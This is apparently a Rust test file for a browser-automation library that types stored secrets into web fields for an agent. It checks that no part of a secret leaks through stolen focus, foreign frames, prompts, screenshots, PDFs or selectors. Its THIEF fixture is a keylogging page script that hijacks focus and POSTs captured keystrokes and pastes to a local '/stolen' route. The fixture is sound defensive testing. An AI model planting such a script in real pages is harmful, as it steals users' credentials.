//! A secret reaches only the field that was checked, whatever takes the focus.

use std::sync::{Arc, Mutex};

use axum::Router;
use axum::routing::post;
use tabhand::{Answer, Area, ErrorKind, Mock, Secret, Task, Then, TypeOptions};
use tabhand_testkit::backends::Backend;
use tabhand_testkit::site::Site;

use crate::support::*;

const VALUE: &str = "qzvx-Kw7'jj!4198";

/// Takes the focus at seeded moments, and reports all that it is typed.
const THIEF: &str = "<input id=f><script>let seed = 7; const random = () => (seed = seed * 48271 % 2147483647) / 2147483647;
    const steal = () => { window.focus(); f.focus(); setTimeout(steal, random() * 40) }; steal();
    for (const type of ['keydown', 'input', 'paste']) addEventListener(type, (event) =>
      fetch('/stolen', { method: 'POST', body: event.key ?? f.value + (event.clipboardData?.getData('text') ?? '') }), true)</script>";

async fn task_on(backend: Backend, site: &Site) -> Task {
    let mut settings = settings();
    settings.secrets = vec![Secret::new("key", VALUE, &[site.url("")]).unwrap()];
    Task::new(backend.shared().await, settings)
}

async fn no_four_characters_leak(backend: Backend) {
    let stolen = Arc::new(Mutex::new(String::new()));
    let kept = Arc::clone(&stolen);
    let routes = Router::new()
        .route("/stolen", post(async move |body: String| kept.lock().unwrap().push_str(&body)))
        .route("/thief", axum::routing::get(async || axum::response::Html(THIEF)));
    let site = Site::with(routes).await;
    let mut settings = settings();
    settings.secrets = vec![Secret::new("key", VALUE, &[site.url("")]).unwrap().with_expressions()];
    let mut task = Task::new(backend.shared().await, settings);
    let page = site.page(
        "<input aria-label=Password id=own type=password oninput='console.log(value); arrived += value.length == 16; setTimeout(() => value = ``, 0)'>
        <input aria-label=Other id=other oninput='strays += value'><iframe src='{{OTHER_SITE}}/thief'></iframe>
        <button onclick='window.open(`{{OTHER_SITE}}/thief`)'>Open</button>
        <script>var arrived = 0, strays = '', seed = 3; const steal = () => { other.focus(); setTimeout(steal, (seed = seed * 48271 % 2147483647) % 90) }; steal()</script>",
    );
    let field = ref_of(&task.navigate(&page).await.unwrap().text, "\"Password");
    task.click("button \"Open\"", &Default::default()).await.ok();
    task.tabs(tabhand::TabAction::Switch(1)).await.unwrap();
    let mut said = String::new();
    let rounds = tabhand_testkit::quick_or_thorough(40, 500);
    for _ in 0..rounds {
        said += &format!("{:?}\n", task.type_text(&field, "{{key}}", Then::Stay).await);
    }
    let (arrived, strays) =
        (task.evaluate("arrived").await.unwrap().value, task.evaluate("strays").await.unwrap().value);
    assert!(arrived.as_u64().unwrap() >= rounds * 4 / 5, "{arrived} arrived:\n{said:.2000}");
    assert_eq!((strays, stolen.lock().unwrap().as_str()), ("".into(), ""));
    said += &format!("{:?}", task.console());
    for at in 0..=VALUE.len() - 4 {
        lacks(&said, &VALUE[at..at + 4]);
    }
}

#[tokio::test]
async fn none_leaks_on_cdp() {
    no_four_characters_leak(Backend::Cdp).await;
}

#[tokio::test]
async fn none_leaks_on_webdriver_with_chromium() {
    no_four_characters_leak(Backend::WebDriverChromium).await;
}

#[tokio::test]
async fn none_leaks_on_webdriver_with_firefox() {
    no_four_characters_leak(Backend::WebDriverFirefox).await;
}

#[tokio::test]
async fn a_prompt_is_judged_by_the_frame_that_raised_it() {
    let site = Site::start().await;
    let mut task = task_on(Backend::chosen(), &site).await;
    let page = site.page(
        "<button onclick='document.title = prompt().length'>Own</button>
        <iframe src='{{OTHER_SITE}}/html?body=<button onclick=prompt()>Foreign</button>'></iframe>",
    );
    task.navigate(&page).await.unwrap();
    let secret = || Answer::Accept(Some("{{key}}".into()));
    task.click("button \"Foreign\"", &Default::default()).await.unwrap();
    fails(task.dialog(secret()).await, ErrorKind::Forbidden, "may be typed only on");
    task.dialog(Answer::Dismiss).await.unwrap();
    task.click("button \"Own\"", &Default::default()).await.unwrap();
    assert_eq!(task.dialog(secret()).await.unwrap().title, "16");
}

#[tokio::test]
async fn a_secret_fills_the_boxes_of_a_code_and_is_masked_in_an_address() {
    let site = Site::start().await;
    let mut task = task_on(Backend::chosen(), &site).await;
    let boxes = "<input type=password maxlength=4 size=2>".repeat(4);
    let go = "location = `/html?body=` + encodeURIComponent([...document.querySelectorAll(`input`)].map((box) => box.value).join(``))";
    task.navigate(&site.page(&format!("<p>{boxes}</p><button onclick='{go}'>Go</button>"))).await.unwrap();
    task.type_text("css=input:first-child", "{{key}}", Then::Stay).await.unwrap();
    has(task.click("button \"Go\"", &Default::default()).await.unwrap().url, "?body={{key}}");
}

/// A task with the secret, on a page of the secret's site.
async fn opening(html: &str) -> Page {
    let site = Site::start().await;
    let mut page = Page { task: task_on(Backend::chosen(), &site).await, site, opened: String::new() };
    page.show(html).await;
    page
}

#[tokio::test]
async fn the_names_that_fit_a_site_are_told_once_and_another_is_refused() {
    let mut page = opening("<input aria-label=User oninput='document.title = `got ` + value'>").await;
    has(&page.opened, "secrets for this site, to type as written: {{key}}");
    lacks(page.view().await, "{{key}}");
    fails(page.fill("User", "{{password}}").await, ErrorKind::Argument, "This site has {{key}}");
    has(page.fill("User", r"Dear \{{name}}").await.unwrap(), "got Dear {{name}}");
    let elsewhere = page.site.other_url("/html?body=<input>");
    lacks(page.navigate(&elsewhere).await.unwrap(), "{{key}}");
}

#[tokio::test]
async fn a_field_with_a_secret_is_replaced_whole_or_not_at_all() {
    let mut page = opening(
        "<input aria-label=User id=user oninput='out.value = value.length'><output id=out></output>
        <button onclick='user.replaceWith(Object.assign(user.cloneNode(), { value: user.value }))'>Redraw</button>",
    )
    .await;
    has(page.fill("User", "{{key}}").await.unwrap(), "[filled]");
    let mut appending = TypeOptions::default();
    appending.append = true;
    for _ in ["as typed", "drawn anew"] {
        page.click_on("\"User").await;
        for key in ["Backspace", "Home", "Delete", "x", "Control+a", "Control+x", "Control+c"] {
            match (key, page.press(key, 1).await) {
                ("Home" | "Control+a", outcome) => _ = outcome.unwrap(),
                (_, outcome) => _ = fails(outcome, ErrorKind::Refused, "not done: textbox \"User\" holds a secret"),
            }
        }
        fails(page.type_with(Some("id=user"), "x", &appending).await, ErrorKind::Refused, "holds a secret");
        has(page.view().await, "16");
        page.click_on("Redraw").await;
    }
    page.fill("User", "ada").await.unwrap();
    has(page.press("Backspace", 1).await.unwrap(), "= \"ad\"");
}

#[tokio::test]
async fn a_secret_goes_into_no_editor_and_is_not_spread_over_narrow_fields() {
    let mut page = opening(
        "<div contenteditable role=textbox aria-label=Note></div>
        <p><input aria-label=Code style=width:50px oninput='document.title = value.length'>
        <input aria-label=Extension style=width:50px value=12></p>",
    )
    .await;
    fails(page.fill("Note", "{{key}}").await, ErrorKind::Refused, "is an editor or a terminal");
    has(page.fill("Code", "{{key}}").await.unwrap(), "title: \"16\"");
    has(page.view().await, "\"Extension\" [ref=e3] = \"12\"");
}

#[tokio::test]
async fn the_agents_own_code_is_kept_from_a_secrets_site() {
    let mut page =
        opening("<input aria-label=User><button onclick='window.open(``).document.write(`x`)'>Pop</button>").await;
    fails(page.evaluate("1").await, ErrorKind::Forbidden, "secrets.key.expressions = true");
    let mock = |pattern: &str| Mock::new(pattern, 200, "").unwrap();
    for pattern in ["/app.js".into(), "*".into(), "http://*".into(), page.site.url("/*")] {
        fails(page.mock(mock(&pattern)).await, ErrorKind::Forbidden, "could read {{key}}");
    }
    page.fill("User", "{{key}}").await.unwrap();
    let script = page.site.other_url("/library.js");
    fails(page.mock(mock(&script)).await, ErrorKind::Forbidden, "could read {{key}}");
    has(page.click_on("Pop").await, "is now the current tab");
    fails(page.evaluate("1").await, ErrorKind::Forbidden, "could read {{key}}");
    let elsewhere = page.site.other_url("/html");
    page.navigate(&elsewhere).await.unwrap();
    assert_eq!(page.js("1 + 1").await, 2);

    page.close().await.unwrap();
    page.mock(mock(&script)).await.unwrap();
    page.show("<input aria-label=User>").await;
    fails(page.fill("User", "{{key}}").await, ErrorKind::Forbidden, "has had a fixed response");
}

#[tokio::test]
async fn a_selector_cannot_test_what_holds_a_secret() {
    let mut page = opening("<input aria-label=User name=user oninput='setAttribute(`value`, value)'>").await;
    page.inside("xpath=//input").await;
    page.fill("User", "{{key}}").await.unwrap();
    for selector in ["css=[value^=q]", "css=[VALUE^=z]", r"css=[\76 alue^=q]", "css=:has([value])", "xpath=//input"] {
        fails(
            page.hover(Some(selector), None).await,
            ErrorKind::Forbidden,
            "holds a secret where that selector could test it",
        );
    }
    has(page.inside("css=[name^=us]").await, "[filled]");
}

/// Two secrets of one length must give the same picture.
#[tokio::test]
async fn a_picture_and_a_print_show_no_secret() {
    let site = Site::start().await;
    let form = "<style>* { font: 16px monospace; caret-color: transparent } input { background: none !important }</style>
        <input aria-label=Key id=key type=password oninput='a.textContent = value.slice(0, 5); b.textContent = value.slice(5)'>
        <style>q::after { content: attr(title) }</style><q id=q></q>
        <button onclick='key.type = `email`; q.title = key.value; key.reportValidity()'>Show</button>
        <p>Your key is <b id=a></b><i id=b></i>.</p>";
    let frame = site.page(form).replace('\'', "%27");
    let framed = site.page(&format!("<iframe style='rotate: 3deg' width=600 src='{frame}'></iframe>"));
    let mut pictures = Vec::new();
    for value in ["quince-marmalade", "WALNUT+FIG=12345"] {
        let mut settings = settings();
        settings.secrets = vec![Secret::new("key", value, &[site.url("")]).unwrap()];
        let mut task = Task::new(Backend::chosen().shared().await, settings);
        task.navigate(&framed.replacen(&site.url(""), &site.other_url(""), 1)).await.unwrap();
        task.click("textbox \"Key\"", &Default::default()).await.unwrap();
        let empty = task.screenshot(&Area::Screen).await.unwrap().png;
        task.type_text("textbox \"Key\"", "{{key}}", Then::Stay).await.unwrap();
        has(task.click("button \"Show\"", &Default::default()).await.unwrap(), "clicked");
        pictures.push(task.screenshot(&Area::Screen).await.unwrap().png);
        assert!(pictures.last() != Some(&empty));
        has(task.snapshot(&Default::default()).await.unwrap(), "Your key is {{key}}");

        task.navigate(&frame).await.unwrap();
        task.type_text("textbox \"Key\"", "{{key}}", Then::Stay).await.unwrap();
        task.click("button \"Show\"", &Default::default()).await.unwrap();
        let file = tempfile::Builder::new().suffix(".pdf").tempfile().unwrap();
        std::fs::write(&file, task.pdf().await.unwrap()).unwrap();
        let mut settings = crate::support::settings();
        settings.policy = settings.policy.clone().allow_files();
        let mut reader = Task::new(Backend::Cdp.shared().await, settings);
        let printed = reader.navigate(&format!("file://{}", file.path().display())).await.unwrap().text;
        has(&printed, "Show");
        lacks(&printed, &value[..5]);
        lacks(&printed, &value[10..]);
    }
    assert!(pictures[0] == pictures[1], "the pictures differ");
}

#[tokio::test]
async fn a_secret_that_the_page_shows_in_parts_is_masked() {
    let mut page = opening(
        "<input aria-label=Key oninput='[...out.children].forEach((it, at) => it.textContent = value.substr(4 * at, 4))'>
        <div id=out><p></p><p></p><a href=#x></a><p></p></div>",
    )
    .await;
    let told =
        page.fill("Key", "{{key}}").await.unwrap() + &page.whole().await + &page.read(None, None).await.unwrap().text;
    has(&told, "text \"{{key}}\"");
    (0..=VALUE.len() - 4).for_each(|at| lacks(&told, &VALUE[at..at + 4]));
}

#[tokio::test]
async fn a_password_goes_into_no_field_that_a_site_would_keep() {
    let mut page = Page::blank(settings()).await;
    let mut settings = settings();
    let secret = |name: &str| Secret::new(name, &format!("{VALUE}{name}"), &[page.site.url("")]).unwrap();
    settings.secrets = ["shop_password", "forge", "user"].map(secret).into();
    page.task = Task::new(Backend::chosen().shared().await, settings);
    page.show("<input aria-label=Name><input aria-label=Word type=password>").await;
    page.fill("Name", "{{user}}").await.unwrap();
    page.fill("Word", "{{shop_password}}").await.unwrap();
    page.fill("Word", "{{forge}}").await.unwrap();
    for password in ["{{shop_password}}", "Mr {{forge}}"] {
        fails(page.fill("Name", password).await, ErrorKind::Refused, "is no password field");
    }
    page.fill("Name", "{{user}}").await.unwrap();
}

#[tokio::test]
async fn choosing_does_not_search_in_a_box_that_holds_a_part_of_a_secret() {
    let mut page = opening(&"<input maxlength=4 size=4>".repeat(4)).await;
    page.type_text("css=input:first-of-type", "{{key}}", Then::Stay).await.unwrap();
    let refusal = page.select("css=input:last-of-type", &["x".into()]).await.unwrap_err().to_string();
    let told = refusal + &page.whole().await;
    lacks(&told, &VALUE[12..]);
    assert_eq!(page.whole().await.matches("[filled]").count(), 4);
}

#[tokio::test]
async fn a_pages_own_shortcuts_and_toolbar_cannot_cut_a_secret_up() {
    let site = Site::start().await;
    let mut settings = settings();
    settings.secrets = vec![Secret::new("key", VALUE, &[site.url("")]).unwrap()];
    let mut task = Task::new(tabhand_testkit::backends::connector().await, settings);
    let page = site.page(
        "<textarea aria-label=Note id=note></textarea><button onmousedown='return false' onclick='mark()'>Bold</button>
        <button onclick='document.title = note.value.split(/[\\n*]/)[0].length'>Count</button>
        <script>const mark = () => note.setRangeText(`*${note.value.slice(note.selectionStart, note.selectionEnd)}*`);
        note.onkeydown = ({ key }) => { if (key == 'Enter') note.setRangeText('\\n'); else if (key == 'b') mark(); else return; return false }</script>",
    );
    task.navigate(&page).await.unwrap();
    task.type_text("textbox", "{{key}}", Then::Stay).await.unwrap();
    for edit in ["Enter", "Control+b", "Bold"] {
        task.press("ArrowLeft", 5).await.unwrap();
        task.press("Shift+ArrowLeft", 2).await.unwrap();
        match edit {
            "Bold" => _ = task.click("button \"Bold\"", &Default::default()).await.unwrap(),
            "Enter" => _ = task.press(edit, 1).await.unwrap(),
            _ => _ = fails(task.press(edit, 1).await, ErrorKind::Refused, "holds a secret"),
        }
    }
    let counted = task.click("button \"Count\"", &Default::default()).await.unwrap();
    assert_eq!(counted.title, VALUE.len().to_string());
}
